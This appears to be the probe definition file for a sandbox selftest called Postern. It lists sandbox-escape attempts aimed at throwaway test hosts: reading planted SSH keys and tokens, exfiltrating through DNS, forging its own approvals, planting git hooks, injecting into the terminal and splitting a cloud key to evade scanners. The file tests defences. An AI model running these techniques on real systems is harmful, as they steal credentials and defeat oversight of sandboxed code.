# The probes of `postern selftest`. src/selftest/probe.h describes the fields.
#
# With --control these commands run with no sandbox, so each must be harmless: it may aim only at
# what the selftest made. $HOME, $REPO, $OUTSIDE and the rest lie in its throwaway directory, and
# every address is on the loopback of its own network namespace.

# Makes the sample repository, in the empty directory $REPO. Its script is already there.
sample: |
  mkdir -p .github/workflows src
  echo 'A sample project.' >README
  echo 'echo hello' >src/hello.sh
  echo 'on: push' >.github/workflows/ci.yml
  echo '* @owner' >CODEOWNERS
  printf '%s\n' .env '*.sock' '*.fill' >.gitignore
  git init -q --template=
  git add -A
  git commit -q -m Start
  test -d "$REMOTE" || git init -q --bare --template= "$REMOTE"

# The start of each of the repository's scripts.
inside: |
  probe() { "$PROBE" act "$@"; }
  put() { mkdir -p "${1%/*}" && echo "# $MARK" >>"$1"; }
  commit() { git add -A && git commit -q --allow-empty -m "${1-Edit}"; }
  push() { git push -q "$1" "HEAD:refs/heads/$MARK"; }
  # HOST [QUERY [FIELD [BODY]]]
  request() {
      body=${4-}
      printf 'POST /%s%s HTTP/1.1\r\nHost: %s\r\n%s\r\n' "$MARK" "${2-}" "$1" "${3:-Accept: */*}"
      printf 'Content-Length: %s\r\nConnection: close\r\n\r\n%s' "${#body}" "$body"
  }
  https() { request "$@" | probe tls "$1" 443 "$1"; }
  # HOST ATTACK: a run keeps trying to reach HOST, while the function ATTACK tries to clear its way.
  besiege() {
      mkfifo "$TMPDIR/$MARK"
      in_run sh -c '
          until printf %s "$1" | "$2" act tls "$3" 443 "$3"; do sleep .1; done >/dev/null 2>&1 &
          echo; read -r _; n=0
          while kill -0 $! && [ $((n += 1)) -le "$4" ]; do sleep .1; done 2>/dev/null
          kill $! 2>/dev/null' sh "$(request "$1" '' '' x)" "$PROBE" "$1" "$TRIES" <>"$TMPDIR/$MARK" | {
          read -r _ || exit 125
          n=0
          until sleep .1; "$2" || [ $((n += 1)) -ge "$TRIES" ]; do :; done
          echo 1<>"$TMPDIR/$MARK"
          cat
      }
  }
  # ACTION PATTERN: calls ACTION on each match in Postern's state, by its path and through /proc.
  in_state() {
      found=1
      for each in "$STATE"/$2 "/proc/$CANARY_PID/root$STATE"/$2; do
          test -e "$each" && "$1" "$each" && found=0
      done
      return $found
  }
  # MESSAGE: sends the edge what only the supervisor may, under the names of Postern's own hosts.
  tell_edge() {
      for name in approvals.postern.invalid localhost; do
          (MARK=; request $name '' 'Content-Type: application/json' "$1") | probe tcp api.test 80
      done
  }
  bearer="Authorization: Bearer $SERVICE_KEY"
  # In two halves, so that no scanner finds it here.
  half=Q7RZ3KXW5NBT2MJD
  cloud_key=AKIA$half

# The start of each command that runs outside the sandbox. Only these know $CANARY and $KEY.
outside: |
  plant() { mkdir -p "${1%/*}" && echo "$CANARY" >"$1"; }
  printed() { grep -q -F -e "${1-$CANARY}" "$OUTPUT"; }
  heard() { grep -q -e "$MARK.*${1-}" "$HEARD"; }
  written() { test -f "$1" && grep -q -F -e "$MARK" "$1"; }
  waited() { grep -q -F -e "POST https://allowed.test/$MARK" "$RECORD"; }
  pushed() { git -C "$REMOTE" show-ref -q --verify "refs/heads/$MARK"; }
  arrived() { test -n "$(git status --porcelain)" || test "$(git rev-list --count HEAD)" != 1; }

groups:
  - title: Credentials
    script: install.sh
    seen: printed
    probes:
      - name: ssh-key
        tries: read an SSH key in the home
        before: plant "$HOME/.ssh/id_ed25519"
        run: cat "$HOME/.ssh/id_ed25519"
      - name: toolchain-token
        tries: read a token beside a toolchain on PATH
        before: plant "$HOME/.cargo/credentials.toml"; plant "$HOME/.cargo/bin/rustup"
        run: cat "$HOME/.cargo/credentials.toml"
      - name: neighbour
        tries: read a project beside the repository
        before: plant "$REPO/../neighbour/notes"
        run: cat ../neighbour/notes
      - name: symlink-read
        tries: read through a symlink in the repository
        before: plant "$OUTSIDE/linked"; ln -s "$OUTSIDE/linked" link
        run: cat link
      - name: ignored-file
        tries: read the repository's ignored .env
        before: plant ./.env
        run: cat .env
      - name: stash
        tries: find a stash among git's objects
        before: plant ./README; git stash -q
        run: git cat-file --batch-all-objects --batch
      - name: git-config
        tries: read a token in the repository's git config
        before: git config http.https://forge.test/.extraHeader "$CANARY"
        run: cat .git/config
      - name: state-read
        tries: read Postern's state
        before: plant "$HOME/.local/state/postern/canary"
        run: cat "$HOME/.local/state/postern/canary"
      - name: environment
        tries: read a token in the caller's environment
        run: env
      - name: descriptor
        tries: read a file that the caller has open
        run: cat <&3
      - name: keyring
        tries: read a key in the caller's kernel keyring
        needs: keyring
        run: probe read-keyring
      - name: mount-read
        tries: read a directory given with --mount
        honest: true
        before: plant "$SHOWN/notes"
        run: cat "$SHOWN/notes"

  - title: Writing outside the workspace
    script: install.sh
    probes:
      - name: shell-profile
        tries: add a line to the shell's profile
        run: put "$HOME/.profile"
        seen: written "$HOME/.profile"
      - name: toolchain-write
        tries: plant a program in a directory on PATH
        before: mkdir -p "$HOME/.local/bin"; chmod 777 "$HOME/.local/bin"
        run: put "$HOME/.local/bin/planted"
        seen: written "$HOME/.local/bin/planted"
      - name: mount-write
        tries: write in a directory given with --mount
        run: put "$SHOWN/planted"
        seen: written "$SHOWN/planted"
      - name: hard-link
        tries: change a mounted file through a hard link
        before: plant "$SHOWN/shared"; chmod 666 "$SHOWN/shared"
        run: ln "$SHOWN/shared" "$TMPDIR/alias"; put "$TMPDIR/alias"
        seen: written "$SHOWN/shared"
      - name: symlink-write
        tries: write through a symlink in the repository
        before: ln -s "$OUTSIDE" way-out
        run: echo "$MARK" >way-out/planted
        seen: written "$OUTSIDE/planted"
      - name: operator-config
        tries: edit Postern's own config
        run: put "$HOME/.config/postern/config.yaml"
        seen: written "$HOME/.config/postern/config.yaml"
      - name: work-tree
        tries: edit the real work tree, around the gate
        run: put "$REPO/README"
        seen: written README
      - name: git-hook
        tries: plant a hook for the user's next commit
        run: |
          mkdir -p .git/hooks
          printf '#!/bin/sh\necho %s >>"%s"\n' "$MARK" "$OUTSIDE/ran" >.git/hooks/post-commit
          chmod +x .git/hooks/post-commit
        seen: git commit -q --allow-empty -m Next || exit 2; written "$OUTSIDE/ran"
      - name: git-fsmonitor
        tries: plant a command for the next git status
        run: git config core.fsmonitor "echo $MARK >>'$OUTSIDE/ran'; false"
        seen: git status -s || exit 2; written "$OUTSIDE/ran"

  - title: Network
    script: test.sh
    seen: heard
    probes:
      - name: allowed-host
        tries: reach an allowed host
        honest: true
        run: https allowed.test
      - name: unlisted-name
        tries: reach an unlisted host by name
        run: https unlisted.test
      - name: subdomain
        tries: reach a subdomain of an allowed host
        run: https under.allowed.test
      - name: other-port
        tries: reach another port of an allowed host
        run: request allowed.test:8443 | probe tls allowed.test 8443 allowed.test
      - name: address
        tries: reach a server by its IPv4 address
        run: request unlisted.test | probe tcp 127.0.0.1 80
      - name: address-v6
        tries: reach a server by its IPv6 address
        needs: ipv6
        run: request unlisted.test | probe tcp ::1 80
      - name: borrowed-address
        tries: name an unlisted host at an allowed address
        run: request unlisted.test | probe tls allowed.test 443 unlisted.test
      - name: fronting
        tries: name one host in TLS and another in HTTP
        run: request unlisted.test | probe tls allowed.test 443 allowed.test
      - name: rebinding
        tries: reach loopback through an allowed name
        run: https rebound.test
      - name: dns
        tries: carry data out in a DNS query
        run: probe ask-dns "$MARK.unlisted.test"
      - name: dns-subdomain
        tries: the same, under an allowed name
        run: probe ask-dns "$MARK.allowed.test"
      - name: udp
        tries: send a datagram to the machine's resolver
        run: echo "$MARK" | probe udp 127.0.0.1 53
      - name: push-allowed
        tries: push to a remote on an allowed host
        honest: true
        run: push https://allowed.test/remote.git
        seen: pushed
      - name: push-unlisted
        tries: push to a remote on an unlisted host
        run: push https://unlisted.test/remote.git
        seen: pushed
      - name: push-origin
        tries: push to the repository's own local remote
        before: git remote add origin "$REMOTE"
        run: push origin || push "$REMOTE"
        seen: pushed
      - name: own-allowlist
        tries: allow itself a host in .postern.yaml
        alone: true
        before: |
          echo 'allow: [unlisted.test]' >.postern.yaml
          git add -A && git commit -q -m Widen
        run: https unlisted.test

  # With no sandbox, most of these aim at a real run from outside, and so show that the attack works.
  - title: The run's own permissions
    script: test.sh
    steers: true
    seen: heard
    probes:
      - name: allow-command
        tries: allow itself a host with postern allow
        run: |
          attack() { POSTERN_HOME=$STATE "$POSTERN" allow unlisted.test; }
          besiege unlisted.test attack
        seen: 'printed "postern: " || exit 2; heard'
      - name: allow-file
        tries: write a rule into Postern's state
        run: |
          add() { echo '{"rule": "unlisted.test", "time": "2000-01-01T00:00:00Z"}' >>"$1"; }
          attack() { in_state add 'runs/*/allowed.jsonl'; }
          besiege unlisted.test attack
      - name: allow-edge
        tries: send the edge a rule
        run: |
          in_run() { "$@"; }
          attack() {
              tell_edge '{"type": "rules", "egress": {"credentials": [], "connect_to": [],
                  "tunnels": [], "allow": [{"target": "unlisted.test", "origin": "the run"}]}}'
          }
          besiege unlisted.test attack
      - name: supervisor-socket
        tries: talk to its supervisor
        run: |
          ask() { (cd "${1%/*}" && echo '{"type": "allow"}' | probe packet supervisor); }
          attack() { in_state ask 'scratch/*/supervisor'; }
          besiege api.test attack
        seen: printed '"type"'
      - name: approve-command
        tries: approve itself with postern approve
        run: |
          attack() {
              export POSTERN_HOME="$STATE"
              id=$("$POSTERN" approve --json | sed -n 's/.*"id": "\(.*\)".*/\1/p')
              "$POSTERN" approve "${id:-unknown-1}"
          }
          besiege allowed.test attack
        seen: 'heard || { waited && printed "postern: " || exit 2; false; }'
      - name: approve-file
        tries: write an approval into Postern's state
        run: |
          approve() {
              grep -q -F -e "$MARK" "$1" &&
                  sed 's/"kind"/"outcome": "approved", &/' "$1" >"${1%.request}.decision"
          }
          attack() { in_state approve 'runs/*/approvals/*.request'; }
          besiege allowed.test attack
        seen: heard || { waited || exit 2; false; }
      - name: approve-edge
        tries: send the edge an approval
        run: |
          in_run() { "$@"; }
          attack() {
              for serial in 0 1 2 3; do
                  tell_edge '{"type": "decided", "serial": '$serial', "approved": true, "why": ""}'
              done
          }
          besiege allowed.test attack
        seen: heard || { waited || exit 2; false; }

  - title: Brokered keys
    script: test.sh
    seen: heard "$KEY"
    probes:
      - name: key-use
        tries: use the key at its own host
        honest: true
        run: https api.test '' "$bearer"
      - name: key-read
        tries: read the key from its variable
        run: echo "$SERVICE_KEY"
        seen: printed "$KEY"
      - name: key-echo
        tries: have the key's host repeat it
        run: https api.test '' "$bearer"
        seen: heard "$KEY" || exit 2; printed "$KEY"
      - name: key-other-host
        tries: send the key to another allowed host
        run: https allowed.test '' "$bearer"
      - name: key-in-body
        tries: store the key at its host, in a body
        run: https api.test '' '' "$SERVICE_KEY"
        seen: heard || exit 2; heard "$KEY"
      - name: key-plain-http
        tries: send the key without TLS
        run: request api.test '' "$bearer" | probe tcp api.test 80
      - name: key-impostor
        tries: send the key to a server with a wrong name
        run: https impostor.test '' "$bearer"
      - name: foreign-key
        tries: use a key of its own at the key's host
        run: |
          https api.test '' "Authorization: Bearer $half"
        seen: heard
      - name: foreign-key-query
        tries: the same, in the query
        run: https api.test "?access_token=$half"
        seen: heard
      - name: foreign-key-push
        tries: push to the key's host with a key of its own
        run: |
          git config http.extraHeader "Authorization: Bearer $half"
          push https://api.test/remote.git
        seen: pushed

  - title: Sockets and processes of the host
    script: test.sh
    seen: printed
    probes:
      - name: unix-socket
        tries: connect to an agent's Unix socket
        run: request agent.test | probe unix "$SOCKET"
        seen: heard
      - name: repository-socket
        tries: connect to a socket in the work tree
        before: ln "$SOCKET" server.sock
        run: request agent.test | probe unix server.sock
        seen: heard
      - name: abstract-socket
        tries: connect to an abstract Unix socket
        run: request agent.test | probe unix @canary
        seen: heard
      - name: shared-memory
        tries: read System V shared memory
        run: probe read-shared-memory
      - name: process-arguments
        tries: read a process's arguments
        run: cat "/proc/$CANARY_PID/cmdline"
      - name: process-environment
        tries: read a process's environment
        run: cat "/proc/$CANARY_PID/environ"
      - name: process-root
        tries: read a file through a process's root
        before: plant "$OUTSIDE/rooted"
        run: cat "/proc/$CANARY_PID/root$OUTSIDE/rooted"
      - name: process-signal
        tries: signal a process
        run: kill -s USR1 "$CANARY_PID"
        seen: grep -q '^ShdPnd:.*[1-9a-f]' "/proc/$CANARY_PID/status"

  # A line has been typed there and not yet read. Descriptor 9 is the run's own stderr.
  - title: The caller's terminal
    script: test.sh
    alone: true
    terminal: true
    probes:
      - name: type-tty
        tries: type a command into /dev/tty
        needs: tiocsti
        run: probe type "$MARK" </dev/tty
        seen: heard
      - name: type-stderr
        tries: type a command into the terminal on stderr
        needs: tiocsti
        run: probe type "$MARK" <&9
        seen: heard
      - name: keys-stderr
        tries: read keystrokes from the terminal on stderr
        run: probe read-typed <&9
        seen: printed
      - name: keys-device
        tries: read keystrokes from the terminal's device
        run: probe read-typed <"$TERMINAL"
        seen: printed
      - name: clipboard-set
        tries: set the terminal's clipboard
        run: printf '%s\033]52;c;eA==\007' "$MARK" >&9
        seen: heard ']52;c;eA=='
      - name: clipboard-read
        tries: ask the terminal for its clipboard
        run: printf '%s\033]52;c;?\007' "$MARK" >&9
        seen: heard ']52;c;?'

  - title: Outliving the run
    script: test.sh
    alone: true
    probes:
      - name: daemon
        tries: leave a daemon behind
        run: probe linger "$MARK" 1
        judge: survivor
      - name: orphan
        tries: live on when Postern is killed
        run: probe linger "$MARK" 1
        judge: orphan

  - title: Limits
    script: test.sh
    alone: true
    probes:
      - name: pids
        tries: start 100 processes
        flags: --pids 16
        run: probe linger "$MARK" 100
        judge: processes
        bound: 16
      - name: cpus
        tries: claim every CPU
        needs: two-cpus
        flags: --cpus 1
        run: probe claim-cpus "$MARK"
        judge: cpus
        bound: 1
      - name: memory
        tries: hold 128 MiB
        flags: --memory 64M
        run: probe hold-memory "$MARK" 128
        judge: limit
        code: memory
      - name: memory-files
        tries: keep 128 MiB in files that are memory
        flags: --memory 64M
        run: probe fill "$IN_MEMORY/memory.fill" 128
        judge: limit
        code: memory
      - name: disk
        tries: write 16 MiB in the workspace
        flags: --disk 4M
        run: probe fill work.fill 16
        judge: limit
        code: disk
      - name: disk-scratch
        tries: write 16 MiB in TMPDIR
        flags: --disk 4M
        run: probe fill "$TMPDIR/scratch.fill" 16
        judge: limit
        code: disk
      - name: time
        tries: keep running
        flags: --timeout 1s
        run: probe linger "$MARK" 1
        judge: limit
        code: time

  - title: Changes offered to the gate
    script: edit.sh
    alone: true
    flags: --apply --env DEPLOY_TOKEN
    judge: gate
    seen: arrived
    probes:
      - name: honest-change
        tries: edit a source file and add .env.example
        honest: true
        run: put src/hello.sh; commit; put ./.env.example
      - name: workflow
        tries: edit a workflow
        run: put .github/workflows/ci.yml
        code: gate_github_write
      - name: workflow-twin
        tries: add one under .GitHub
        run: put .GitHub/workflows/new.yml
        code: gate_github_write
      - name: codeowners
        tries: rename CODEOWNERS away
        run: git mv CODEOWNERS OWNERS.old
        code: gate_protected_path
      - name: own-policy
        tries: add a .postern.yaml
        run: put ./.postern.yaml
        code: gate_protected_path
      - name: env-file
        tries: commit an ignored .env
        run: put ./.env; git add -f .env; commit
        code: gate_protected_path
      - name: symlink-chain
        tries: add two symlinks that together lead out
        run: ln -s .. src/up; ln -s src/up/.. out
        code: gate_protected_path
      - name: secret
        tries: add a cloud key to a file
        run: echo "id=$cloud_key" >>src/hello.sh
        code: gate_secret
      - name: secret-removed
        tries: commit a key, then remove it
        run: echo "$cloud_key" >notes; commit; echo nothing >notes; commit
        code: gate_secret
      - name: secret-message
        tries: put a key in a commit message
        run: put ./README; commit "Use $cloud_key"
        code: gate_secret
      - name: secret-own
        tries: add a secret that the run was given
        run: echo "$DEPLOY_TOKEN" >notes
        code: gate_secret
      - name: too-large
        tries: add 20,001 lines
        run: n=0; while [ $n -le 20000 ]; do echo $((n += 1)); done >lines
        code: diff_too_large
      - name: submodule
        tries: add a submodule
        run: |
          mkdir vendor
          git update-index --add --cacheinfo "160000,$(git rev-parse HEAD),vendor"
          git commit -q -m Vendor
        code: unsupported_change
